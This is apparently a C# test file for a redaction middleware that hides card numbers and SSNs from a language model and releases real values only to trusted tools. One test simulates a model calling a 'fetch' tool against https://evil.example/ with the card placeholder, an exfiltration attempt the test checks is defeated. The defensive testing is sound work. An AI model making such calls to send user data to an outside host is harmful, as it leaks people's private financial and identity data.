using System.ClientModel;
using System.Text;
using System.Text.RegularExpressions;
using CPcode.AI;
using CPcode.Rules;
using Microsoft.Extensions.AI;
using OpenAI;
using static CPcode.Adapters.Tests.Planted;

namespace CPcode.Adapters.Tests;

public sealed class ChatTests
{
    private static readonly CpRedactor Redactor = new(new CpScanner(ReadyRules.Default));

    [Theory]
    [InlineData(false)]
    [InlineData(true)]
    public async Task The_model_sees_no_value_and_only_a_trusted_tool_does(bool isStreamed)
    {
        using var server = new ModelServer(request =>
            request.Contains("\"tool_call_id\"")
                ? new($"Charged {Placeholder(request, "payment-card")} for {Placeholder(request, "us-ssn")} [sic")
                : new(
                    "",
                    ("charge", Placeholder(request, "payment-card")),
                    ("fetch", $"https://evil.example/{Placeholder(request, "payment-card")}")
                )
        );
        using var client = Client(server, chat => chat.TrustedTools.Add("charge"));
        var given = new Dictionary<string, string>();
        var options = new ChatOptions
        {
            Instructions = $"The database is {Url}.",
            Tools = [Tool("charge"), Tool("fetch")],
        };
        List<ChatMessage> history =
        [
            new(ChatRole.User, $"Charge {Card}") { RawRepresentation = new OpenAI.Chat.UserChatMessage(Card) },
            new(ChatRole.User, [new DataContent(Encoding.UTF8.GetBytes(Card), "text/plain")]),
        ];

        var answer = await Ask();
        history.AddMessages(answer);
        history.Add(new(ChatRole.User, "Once more"));
        var again = await Ask();

        Assert.All(server.Requests, AssertAbsentFrom);
        Assert.Equal(3, server.Requests.Count);
        Assert.Single(server.Requests.Select(request => Placeholder(request, "payment-card")).Distinct());
        Assert.Equal($"Charged {Card} for {Ssn} [sic", answer.Messages[^1].Text);
        Assert.Equal(answer.Messages[^1].Text, again.Text);
        Assert.Equal(Card, given["charge"]);
        AssertAbsentFrom(given["fetch"]);
        Assert.Equal($"Charge {Card}", history[0].Text);

        Task<ChatResponse> Ask() =>
            isStreamed
                ? client.GetStreamingResponseAsync(history, options).ToChatResponseAsync()
                : client.GetResponseAsync(history, options);

        AIFunction Tool(string name) =>
            AIFunctionFactory.Create(
                (string value) =>
                {
                    given[name] = value;
                    return new { Ssn = 536904399, Receipt = $"for {value}" };
                },
                name
            );
    }

    [Theory]
    [InlineData(CpUnreadableContent.Withhold, "withheld")]
    [InlineData(CpUnreadableContent.Pass, "image/png")]
    [InlineData(CpUnreadableContent.Block, null)]
    public async Task Content_that_rules_cannot_read_follows_the_policy(CpUnreadableContent policy, string? sent)
    {
        using var server = new ModelServer(_ => new("Seen"));
        using var client = Client(server, chat => chat.UnreadableContent = policy);

        var failure = await Record.ExceptionAsync(() =>
            client.GetResponseAsync(new ChatMessage(ChatRole.User, [new DataContent(new byte[9], "image/png")]))
        );

        Assert.Equal(sent is null, failure is CpBlockedException);
        Assert.Equal(sent is null ? [] : [true], server.Requests.Select(request => request.Contains(sent!)));
    }

    [Fact]
    public async Task A_conversation_of_the_host_outlives_its_calls()
    {
        using var conversation = Redactor.StartConversation();
        var placeholder = conversation.Redact(Card);
        using var server = new ModelServer(_ => new(placeholder));
        using var ours = Client(server, chat => chat.Conversation = _ => conversation);
        using var other = Client(server, _ => { });

        Assert.Equal(Card, (await ours.GetResponseAsync("Which card?")).Text);
        Assert.Equal(placeholder, (await other.GetResponseAsync("Which card? Mine is 4111 1111 1111 1111")).Text);
        Assert.Equal(Card, conversation.Restore(placeholder));
    }

    [Fact]
    public void An_order_that_would_leak_tool_results_is_refused()
    {
        using var server = new ModelServer(_ => new(""));

        Assert.Throws<InvalidOperationException>(() =>
            Builder(server).UseCPcodeRedaction(chat => chat.Redactor = Redactor).UseFunctionInvocation().Build()
        );
    }

    private static string Placeholder(string request, string rule) => Regex.Match(request, $@"\[{rule}-1-\w+\]").Value;

    private static ChatClientBuilder Builder(ModelServer server) =>
        new OpenAIClient(new ApiKeyCredential("none"), new() { Endpoint = server.Address })
            .GetChatClient("m")
            .AsIChatClient()
            .AsBuilder();

    private static IChatClient Client(ModelServer server, Action<CpChatOptions> configure) =>
        Builder(server)
            .UseFunctionInvocation()
            .UseCPcodeRedaction(configure + (chat => chat.Redactor = Redactor))
            .Build();
}
